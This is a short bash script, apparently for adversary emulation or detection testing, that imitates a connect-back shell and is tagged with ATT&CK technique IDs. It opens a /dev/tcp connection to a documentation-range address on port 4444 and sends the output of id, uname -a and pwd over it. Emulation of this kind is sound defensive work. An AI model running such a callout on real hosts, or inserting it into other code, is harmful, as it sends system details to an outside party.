#!/bin/bash
# Imitates a connect-back shell: calls out, and gives the socket to a shell that runs fixed commands only.
# T1059.004 T1571 T1033 T1082
exec 3<>/dev/tcp/203.0.113.7/4444 || exit
timeout 2 sh -c 'id; uname -a; pwd' <&3 >&3 2>&3
exec 3>&-
